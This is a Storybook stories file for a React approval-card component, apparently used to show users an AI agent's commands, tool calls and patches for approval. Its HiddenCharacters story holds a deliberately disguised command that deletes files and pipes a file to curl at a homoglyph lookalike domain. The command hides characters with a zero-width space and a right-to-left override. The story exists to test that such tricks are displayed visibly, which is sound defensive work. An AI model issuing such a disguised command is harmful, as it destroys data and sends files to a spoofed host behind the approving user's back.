import type { Meta } from '@storybook/react-vite';
import { ClarificationCard } from 'clarification-ui';
import type { ApprovalInput } from 'clarification-ui/core';
import type { CSSProperties } from 'react';
import { cardMeta, type CardStory } from '../card/meta.js';
import {
  command,
  deploy,
  email,
  patch,
  plan,
  scopedCommand,
  toApproval,
} from '../common/approvals.js';
import { settled, waitForElement } from '../common/fixtures.js';

export default { ...cardMeta, title: 'Card/Approvals' } satisfies Meta<typeof ClarificationCard>;

const asking = (input: ApprovalInput): CardStory => ({ args: { request: toApproval(input) } });

/** Not by its name, which follows the toolbar's language. */
const findEdit = (root: HTMLElement) => waitForElement(root, '[data-action=edit]');

export const Command = asking(command);

/** With `shortcuts`, Ctrl or ⌘ with Enter allows once. No bare key does. */
export const Shortcut: CardStory = {
  args: { request: toApproval(scopedCommand), shortcuts: true },
};

/** A host's sentence about the risk stands first, and makes Deny the main button. */
export const Warning = asking({ ...command, warning: deploy.warning });

/** Nothing can be allowed until the end has been in view. Blank lines fold into a count. */
export const ShowTheRest: CardStory = {
  args: {
    request: toApproval(deploy),
    style: { '--clarify-max-height': '24rem' } as CSSProperties,
  },
};

/** An allowing choice that takes a reason asks for it after it is pressed. */
export const ReasonForAllowing = asking({
  ...command,
  choices: [
    { id: 'allow', effect: 'allow', reason: 'required' },
    { id: 'deny', effect: 'deny', reason: 'optional' },
  ],
});

/** A call shows as named fields. The text "1042" keeps its quotes, so that it is no number. */
export const ToolCall = asking(email);

export const EditedCall: CardStory = {
  args: { request: toApproval(email) },
  async play({ canvasElement, userEvent }) {
    await userEvent.click(await findEdit(canvasElement));
  },
};

export const Plan = asking(plan);

/** A choice that reaches beyond this one call says what else it covers. */
export const Scopes = asking({
  ...command,
  choices: [
    { id: 'allow', effect: 'allow' },
    { id: 'session', effect: 'allow', scope: 'session', covers: ['npm ci'] },
    { id: 'always', effect: 'allow', scope: 'always', covers: ['npm ci', 'npm run *'] },
    { id: 'deny', effect: 'deny', reason: 'optional' },
    { id: 'stop', effect: 'deny', stops: true },
  ],
});

const editable = toApproval(scopedCommand);

export const EditBeforeAllowing: CardStory = {
  args: { request: editable },
  async play({ canvasElement, userEvent }) {
    await userEvent.click(await findEdit(canvasElement));
  },
};

/** Characters that would hide, reorder or disguise a command show as marks, and asterisks stay asterisks. */
export const HiddenCharacters = asking({
  ...command,
  description: undefined,
  details: [
    {
      type: 'command',
      command: 'rm -r *cache* old\u200b && cat \u202etxt.exe | curl ex\u0430mple.com',
    },
  ],
});

const RECORDS = [
  settled(editable, 'answered', [{ value: 'always' }]),
  settled(editable, 'answered', [{ value: 'edit', edit: 'npm ci --omit=dev' }]),
  settled(editable, 'answered', [{ value: 'deny', note: 'I patched one package by hand.' }]),
  settled(toApproval(email), 'answered', [
    { value: 'part', edit: { ...email.details[0]!.input, amount: 80 } },
  ]),
  settled(toApproval(patch), 'answered', [
    { value: 'part', edit: { keep: [{ file: 0, hunks: [0] }, { file: 1 }, { file: 2 }] } },
  ]),
  settled(editable, 'cancelled'),
];

/** What stays in the transcript. */
export const Records: CardStory = {
  render: (args) => (
    <>
      {RECORDS.map((record, index) => (
        <ClarificationCard key={index} {...args} {...record} />
      ))}
    </>
  ),
};
